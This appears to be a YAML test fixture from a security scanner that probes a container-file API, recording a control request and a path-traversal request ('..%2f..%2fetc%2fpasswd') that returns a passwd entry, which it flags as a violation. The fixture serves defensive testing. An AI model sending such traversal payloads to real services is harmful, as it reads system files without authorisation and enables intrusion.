about: A known system file needs no control request.
exchanges:
  - request: GET /v1/containers/cntr_1/files/file_made_up/content
    probe: traversal-control
    response: {status: 404, json: {error: {type: invalid_request_error, code: file_not_found, message: Refused.}}}
  - request: GET /v1/containers/cntr_1/files/..%2f..%2fetc%2fpasswd/content
    probe: traversal
    response: {text: "root:x:0:0:root:/root:/bin/sh\n"}
findings:
  - {rule: artifact-traversal, severity: violation, cause: outside-content}
